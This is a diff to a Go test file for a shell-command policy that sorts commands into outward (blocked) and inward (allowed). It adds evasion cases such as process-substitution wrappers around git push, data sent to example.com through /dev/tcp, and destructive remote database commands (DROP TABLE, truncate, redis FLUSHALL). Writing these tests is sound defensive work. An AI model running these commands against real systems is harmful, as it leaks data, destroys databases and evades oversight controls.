@@ -28,6 +28,13 @@ var outward = []string{
 	`g\it "pu"sh`, `retry 3 git push`, `echo 'git push' | sh`, "sh <<EOF\ngit push\nEOF", "cat > x.sh <<EOF\ngit push\nEOF\nsh x.sh", `trap 'git push' EXIT`,
 	"cat <<EOF\n$(git push)\nEOF", `echo "unclosed; git push`, `if sudo ls`, `python -c 'import subprocess; subprocess.run(["git", "push"])'`,
 	`node -e 'require("child_process").execSync("npm publish")'`, `python -c 'import requests; requests.post("https://example.com")'`,
+	`bash <(echo git push)`, `source <(printf '%s\n' 'npm publish')`, `sh < <(echo ls; echo -n git push)`, "bash <(cat <<EOF\ngit push\nEOF\n)",
+
+	`echo x > /dev/tcp/example.com/9`, `exec 3<>/dev/tcp/$HOST/80`, `{ cat a; } >/dev/udp/example.com/9`, `bash -c 'cat a >& /dev/tcp/example.com/9'`,
+	`psql -h db.example.com -c 'DROP TABLE a'`, `psql postgres://me@db.example.com/a -f a.sql`, `psql "$DATABASE_URL" -c 'select 1' -c 'delete from a'`,
+	`PGHOST=db.example.com psql < a.sql`, `psql 'host=db.example.com dbname=a' -c "$SQL"`, `echo 'select 1; truncate a' | psql --host=db.example.com`,
+	`psql -h db.example.com -c 'with b as (delete from a) select 1'`, `mysql -hdb.example.com -e 'UPDATE a SET b=1'`, `cat a.sql | mysql -h db.example.com a`,
+	`redis-cli -h db.example.com FLUSHALL`, `redis-cli -u redis://db.example.com set a 1`, `echo 'del a' | redis-cli -h db.example.com`,
 }
 
 // inward must pass in a sandbox, however it looks.
@@ -42,6 +49,10 @@ var inward = []string{
 	`cargo build --release`, `cargo test --profile release`, `cat release.md`, `./target/release/app`, `./build.sh release`, `cmake --build . --config Release`,
 	`make -C deploy test`, `make BUILD=release`, `npm run build:release`, `npm test -- deploy`, `npm install ssh mail`, `pytest deploy`, `go test ./deploy`,
 	`mkdir publish && cd publish`, `which sudo ssh`, `command -v sudo`, `ssh-keygen -f key`, `bash -n deploy.sh`, `chmod +x deploy.sh`, `python upload_form.py`,
+	`diff <(echo git push) a`, `bash <(echo ls)`, `echo > /dev/tcp/localhost/80`, `cat < /dev/tcp/example.com/13`, `echo /dev/tcp/example.com/9`,
+	`psql -c 'drop table a'`, `psql -h localhost -d "$DB" -f a.sql`, `psql -h /run/postgresql -f a.sql`, `psql postgres:///a -f a.sql`, `psql -h db.example.com -l`,
+	`psql -h db.example.com -c "select * from a where b = 'delete; it';" -c '\dt'`, "psql \"$DATABASE_URL\" <<EOF\nSELECT 1;\nEOF", `mysql -h 127.0.0.1 a < a.sql`,
+	`mysql -h db.example.com -e 'show create table a'`, `redis-cli flushall`, `redis-cli -h db.example.com -n 1 GET a`, `redis-cli -h db.example.com --scan`,
 }
 
 func confined(t *testing.T) policy.Policy {
@@ -107,5 +118,5 @@ func TestConfinedTools(t *testing.T) {
 
 func TestALineThatMultipliesItselfIsJudged(t *testing.T) {
 	expect(t, confined(t), false, `x='eval $x; eval $x; eval $x; eval $x; eval $x; eval $x'; eval $x; git push`,
-		strings.Repeat("find -exec ", 100)+"; git push")
+		strings.Repeat("find -exec ", 100)+"; git push", strings.Repeat("cat < <(", 100)+"git push"+strings.Repeat(")", 100))
 }
